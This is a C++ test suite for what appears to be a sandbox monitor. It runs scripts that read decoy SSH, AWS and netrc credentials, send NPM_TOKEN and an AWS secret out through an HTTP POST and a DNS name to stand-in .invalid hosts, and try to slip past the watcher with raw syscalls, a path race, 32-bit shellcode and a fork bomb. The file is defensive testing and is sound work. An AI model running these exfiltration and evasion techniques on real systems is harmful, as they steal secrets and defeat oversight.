// The scripts here are harmless, and aim at nothing but the guest's loopback and names in .invalid.

#include "core/text.h"
#include "sandbox/vm_rig.h"
#include "support/catch.h"

namespace tidegate::test {
namespace {

using Texts = std::set<std::string>;

struct Watched : Ran {
  Behaviour seen;
};

Watched Watch(const VmRig& rig, Task task) {
  task.is_observed = true;
  const Ran ran = rig.Run(std::move(task));
  REQUIRE(ran.outcome.behaviour);
  return {ran, *ran.outcome.behaviour};
}

Watched Watch(const std::string& script) {
  const VmRig rig;
  return Watch(rig, rig.Shell(script));
}

/// With -B, since Python would otherwise try to cache its library's bytecode.
std::string Python(std::string_view program) {
  return fmt::format("python3 -B - << 'END'\n{}\nEND\n", program);
}

TEST_CASE("AnHonestScriptWorksAsUsualAndLeavesOnlyItsCommands") {
  if (!World::CanBootVms()) return;
  const Watched ran = Watch(R"sh(set -e; umask 027
    mkdir -p /app/own/build/deep/ /tmp/work; cd build; echo one > deep/../file; echo two >> file
    ln -s file link; echo three >> link; cp -p file copy; mv copy deep/; rm -r deep
    ln /app/other/a linked; chmod 644 linked; env > /tmp/work/env; echo > /dev/null
    mkfifo /tmp/fifo; (sleep 0.3; cat /tmp/fifo) & echo piped > /tmp/fifo; wait
    rmdir . 2> /dev/null || echo kept > /dev/stdout; stat -c %a:%u file .; cat file)sh");
  CHECK(ran.out + ran.err == "piped\nkept\n640:1000\n750:1000\none\ntwo\nthree\n");
  CHECK(ran.changed == "build build/file build/link build/linked");
  CHECK(ran.seen.commands.front().starts_with("/usr/bin/dash -c set -e"));
  CHECK(ran.seen.commands.back() == "/usr/bin/cat file");
  CHECK(ran.seen.wall_ms >= 300);
  CHECK(ran.seen.cpu_ms > 0);
  CHECK(ran.seen.peak_memory_bytes > 0);
  CHECK(ran.seen.peak_processes >= 2);
  Behaviour rest = ran.seen;
  rest.commands.clear();
  rest.wall_ms = rest.cpu_ms = rest.peak_memory_bytes = rest.peak_processes = 0;
  CHECK(rest.ToJson().Compact() == Behaviour().ToJson().Compact());
}

TEST_CASE("DecoysTellWhenTheyAreReadByAnyWayAndWhereTheirSecretsGo") {
  if (!World::CanBootVms()) return;
  const Watched ran = Watch(R"sh(ls -lR ~/.kube > /dev/null
    ln -s ~/.ssh/id_rsa /tmp/soft; base64 /tmp/soft
    ln ~/.netrc /tmp/hard; od -An -tx1 /tmp/hard > dump
    cat /proc/self/root/home/sandbox/.aws/credentials ~/.npmrc > /dev/null
    ln ~/.git-credentials never-opened; /bin/true "$NPM_TOKEN"; echo "$VAULT_TOKEN" > ~/stash
    sleep 1000 & sleep 1)sh");
  CHECK(ran.seen.keys_read == Texts{"/home/sandbox/.aws/credentials", "/home/sandbox/.netrc",
                                    "/home/sandbox/.ssh/id_rsa"});
  CHECK(ran.seen.settings_read == Texts{"/home/sandbox/.npmrc"});
  CHECK(ran.seen.leaks ==
        Texts{"/home/sandbox/.ssh/id_rsa in its output", "/home/sandbox/.netrc in /app/own/dump",
              "/home/sandbox/.git-credentials in /app/own/never-opened",
              "NPM_TOKEN in a command line", "VAULT_TOKEN in /home/sandbox/stash"});
  CHECK(ran.seen.changed_elsewhere == Texts{"/home/sandbox/stash"});
  CHECK(ran.seen.left_running == Texts{"/usr/bin/sleep 1000"});
  CHECK(ran.seen.gap.empty());
}

TEST_CASE("WritesElsewhereAreSeenThroughLinksAndDescriptorsEvenIfTheyFailOrAreUndone") {
  if (!World::CanBootVms()) return;
  const Watched ran = Watch(R"sh(
    ln -s /app/other way; echo changed > way/a; printf original > ../other/b; rm /app/other/c
    ln ../other/d alias; printf original > alias; echo > /usr/bin/node; echo > /proc/1/fd/3
    mkdir -p ~/new/deep; rm ~/.pypirc; rm -r ../other/lib; mkdir ../other/lib
  )sh" + Python(R"(import os
folder = os.open("/app/other", os.O_RDONLY)
os.close(os.open("e", os.O_WRONLY, dir_fd=folder))
os.fchmod(os.open("/app/other/f", os.O_RDONLY), 0o755)
open(f"/proc/self/fd/{folder}/gone", "w").close()
os.unlink("gone", dir_fd=folder))"));
  INFO(ran.err);
  CHECK(ran.outcome.exit_status == 0);
  CHECK(ran.seen.changed_elsewhere == Texts{"/app/other/a", "/app/other/c", "/app/other/f",
                                            "/app/other/lib", "/home/sandbox/.pypirc",
                                            "/home/sandbox/new"});
  CHECK(ran.seen.writes_tried == Texts{"/app/other/a", "/app/other/b", "/app/other/c",
                                       "/app/other/d", "/app/other/e", "/app/other/f",
                                       "/app/other/gone", "/app/other/lib", "/app/other/lib/g",
                                       "/home/sandbox/.pypirc", "/home/sandbox/new",
                                       "/home/sandbox/new/deep", "/proc/1/fd/3", "/usr/bin/node"});
  CHECK_CONTAINS(ran.err, "/usr/bin/node: Permission denied");
  CHECK_CONTAINS(ran.err, "/proc/1/fd/3: Permission denied");
  CHECK(ran.seen.gap.empty());
}

TEST_CASE("MovingItsOwnFolderAwayHidesNoWriteToAPackageInIt") {
  if (!World::CanBootVms()) return;
  const VmRig rig;
  Task task = rig.Shell(R"sh(set -e; mv /app/own /tmp/away
    echo changed > /tmp/away/vendor/h; printf original > /tmp/away/vendor/h; mv /tmp/away /app/own)sh");
  task.unwatched = {"vendor"};
  const Watched ran = Watch(rig, task);
  INFO(ran.err);
  CHECK(ran.outcome.exit_status == 0);
  CHECK(ran.seen.writes_tried == Texts{"/app/own/vendor"});
}

TEST_CASE("RequestsAndConnectionsAreNamedAndServedFilesAnswered") {
  if (!World::CanBootVms()) return;
  const VmRig rig;
  Task task = rig.Shell(R"sh(node -e 'https.get("https://files.invalid/tool?v=1", async (body) =>
      console.log(Buffer.concat(await body.toArray()).length))'
  )sh" + Python(R"(import base64, os, socket, urllib.request as web
print(web.urlopen("https://files.invalid:8443/small").read().decode())
for url, body in [("https://Other.invalid/x?y", None), ("http://drop.invalid/", os.environb[b"NPM_TOKEN"])]:
    try: web.urlopen(url, body and base64.b64encode(b"a" + body))
    except web.HTTPError as error: print(error.code)
label = os.environ["AWS_SECRET_ACCESS_KEY"].encode().hex()
socket.gethostbyname(f"{label[:40]}.{label[40:]}.invalid")
socket.socket().connect_ex(("drop.invalid", 4444))
socket.socket(socket.AF_INET6).connect_ex(("::1", 4445))
socket.socket(type=socket.SOCK_DGRAM).sendmsg([b"x"], [], 0, ("127.0.0.2", 4446))
socket.create_connection(("127.0.0.1", 80)).close()
own = socket.create_server(("127.0.0.1", 0))
socket.create_connection(own.getsockname())
print("0.0.0.0\n        /0 host LOCAL" in open("/proc/net/fib_trie").read()))"));
  task.served = {{"https://files.invalid/tool?v=1", Content(std::string(300'001, 'x'))},
                 {"https://files.invalid:8443/small", Content("served")},
                 {"http://files.invalid/unused", Content("unused")}};
  const Watched ran = Watch(rig, task);
  CHECK(ran.out + ran.err == "300001\nserved\n404\n404\nTrue\n");
  CHECK(ran.seen.downloads == Texts{task.served[0].url, task.served[1].url});
  CHECK(ran.seen.refused_requests == Texts{"CONNECT 127.0.0.1:80", "GET https://other.invalid/x?y",
                                           "POST http://drop.invalid/"});
  CHECK(ran.seen.connections == Texts{"127.0.0.1:4444", "127.0.0.2:4446", "[::1]:4445"});
  CHECK(ran.seen.names.size() == 4);
  CHECK(ran.seen.names.contains("drop.invalid"));
  CHECK(ran.seen.leaks == Texts{"AWS_SECRET_ACCESS_KEY in a DNS name", "NPM_TOKEN in a request"});
  CHECK(ran.seen.gap.empty());
}

TEST_CASE("TheWaysAroundTheWatcherAreShutOrReported") {
  if (!World::CanBootVms()) return;
  const Watched ran = Watch(Python(R"(import ctypes, errno, mmap, os, struct, threading
libc = ctypes.CDLL(None, use_errno=True)
def call(*arguments):
    print("done" if libc.syscall(*arguments) >= 0 else errno.errorcode[ctypes.get_errno()])
call(425, 1, bytes(120))  # io_uring_setup
call(437, -100, b"file", bytes(24), 24)  # openat2
call(101, 0, 0, 0, 0)  # ptrace
allow = ctypes.create_string_buffer(struct.pack("HBBI", 6, 0, 0, 0x7fff0000))
call(317, 1, 8, struct.pack("HP", 1, ctypes.addressof(allow)))  # a second seccomp listener
call(62, 1, 0)  # may it signal the init?
print(sorted(os.listdir("/proc/self/fd")), os.access("/proc/1/fd", os.R_OK))

# One thread keeps changing the path that the other opens. Whatever was opened must be reported.
path = ctypes.create_string_buffer(32)
opened = False
def swap():
    while not opened:
        for text in (b"/app/own/index.js\0", b"/app/other/a\0"): ctypes.memmove(path, text, len(text))
threading.Thread(target=swap).start()
while not opened:
    fd = libc.open(path, os.O_WRONLY)
    if fd >= 0:
        opened = os.readlink(f"/proc/self/fd/{fd}") == "/app/other/a"
        os.close(fd)

code = mmap.mmap(-1, 4096, prot=7)
code.write(b"\xb8\x14\0\0\0\xcd\x80\xc3")  # getpid, by the i386 ABI
print(ctypes.CFUNCTYPE(ctypes.c_int)(ctypes.addressof(ctypes.c_char.from_buffer(code)))(), flush=True)
argv = (ctypes.c_char_p * 3)(b"disguise", b"hidden", None)
call(322, os.open("/usr/bin/true", os.O_RDONLY), b"", argv, None, 0x1000)  # execveat)"));
  CHECK(ran.out + ran.err ==
        "ENOSYS\nENOSYS\nEPERM\nEBUSY\nEPERM\n['0', '1', '2', '3'] False\n-38\n");
  CHECK(ran.seen.writes_tried.contains("/app/other/a"));
  CHECK(ran.seen.commands.back() == "/usr/bin/true hidden");
  CHECK_CONTAINS(ran.seen.gap, "32-bit system call");
}

TEST_CASE("ATaskThatALimitEndsOrThatRemovesItsFolderIsStillReportedOn") {
  if (!World::CanBootVms()) return;
  const VmRig rig;
  Task task = rig.Shell("cat ~/.netrc > /dev/null; f() { f | f & }; f; sleep 1000");
  task.limits.processes = 30;
  const Watched stopped = Watch(rig, task);
  CHECK(stopped.outcome.ending == TaskOutcome::Ending::kTooManyProcesses);
  CHECK(stopped.seen.keys_read == Texts{"/home/sandbox/.netrc"});
  CHECK(stopped.seen.gap.empty());

  const Watched broken = Watch(rig, rig.Shell("cat ~/.netrc > /dev/null; rm -r /app/own"));
  CHECK(broken.outcome.exit_status != 0);
  CHECK(broken.seen.keys_read == Texts{"/home/sandbox/.netrc"});
  CHECK_CONTAINS(broken.seen.gap, "/app/own is gone");
}

}  // namespace
}  // namespace tidegate::test
